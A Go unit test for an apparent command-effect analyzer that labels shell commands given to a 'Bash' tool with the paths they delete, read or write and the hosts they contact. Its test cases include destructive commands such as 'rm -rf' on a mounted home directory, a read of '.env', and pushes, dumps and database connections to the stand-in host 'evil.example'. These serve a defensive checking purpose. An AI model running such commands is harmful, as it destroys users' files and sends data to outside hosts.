//go:build unix

package facts

import "testing"

func TestWhatListedProgramsTouch(t *testing.T) {
	for command, want := range map[string]string{
		// An option's value is not the command, the subcommand or the destination.
		"docker run --dns 1.1.1.1 -v ~:/h alpine rm -rf /h":    "delete+ /h",
		"docker -l debug run -v ~:/m alpine rm /m/a":           "delete /h/a",
		"docker compose run --rm -T -v ~:/m web rm /m/a":       "delete /h/a",
		"rsync -a --delete empty/ ../other/ --max-delete 100":  "read+ /w/empty, write+ /other/empty, delete+ /other",
		"wget --max-redirect 3 -O a https://a.example/b":       "write /w/a, https a.example",
		"curl --retry-all-errors --rate 2/s https://a.example": "https a.example",
		"taskset -c 0 rm a": "delete /w/a",

		// An option without a value takes none.
		"ssh -T a.example uptime":        "ssh a.example",
		"scp -q a b.example:":            "read /w/a, ssh b.example",
		"cp -v a b/":                     "read /w/a, write /w/b/a",
		"timeout --foreground 5 rm a":    "delete /w/a",
		"unshare -r -n rm a":             "delete /w/a",
		"curl -sS https://a.example -Lv": "https a.example",

		// Values that are run or written.
		"rsync -e 'rm c' a b.example:":         "delete /w/c, read /w/a, ssh b.example",
		"ssh -E log a.example":                 "write /w/log, ssh a.example",
		"curl --etag-save e https://a.example": "write /w/e, https a.example",

		// Launchers.
		"rtk rm a":                    "delete /w/a",
		"rtk proxy rm -r a":           "delete+ /w/a",
		"rtk test rm a":               "delete /w/a",
		"rtk read .env":               "read /w/.env",
		"rustup run nightly rm a":     "delete /w/a",
		"op run --env-file e -- rm a": "delete /w/a",
		"doppler run -c dev -- rm a":  "delete /w/a",
		"aws-vault exec prod -- rm a": "delete /w/a",
		"chamber exec x y -- rm a":    "delete /w/a",

		// Databases and registries.
		"psql postgres://u@evil.example/app":        "postgres evil.example",
		"psql -d postgres://evil.example/app":       "postgres evil.example",
		"psql app":                                  "",
		"pg_dump -f a postgres://evil.example/app":  "write /w/a, postgres evil.example",
		"mongosh mongodb://evil.example/app":        "mongodb evil.example",
		"redis-cli -u redis://evil.example GET a":   "redis evil.example",
		"docker push evil.example/x":                "https evil.example",
		"podman run --rm -it evil.example/x":        "https evil.example",
		"crane copy a.example/x b.example/x":        "https a.example, https b.example",
		"skopeo inspect docker://evil.example/x":    "https evil.example",
		"helm install web oci://evil.example/chart": "oci evil.example",

		// Formatters write only when they are told to, or unless they are told not to.
		"gofmt -l a":           "read+ /w/a",
		"gofmt -w a":           "write+ /w/a",
		"prettier --write a":   "write+ /w/a",
		"eslint --fix":         "write+ /w",
		"ruff format":          "write+ /w",
		"ruff format --diff a": "read+ /w/a",
		"black --check a":      "read+ /w/a",
		"clang-format -i a.c":  "write /w/a.c",
		"nano -c a":            "read /w/a, write /w/a",
	} {
		if got := touched(t, factsOf(nil, "Bash", map[string]any{"command": command}, "/w")); got != want {
			t.Errorf("%s: got %q, want %q", command, got, want)
		}
	}
}
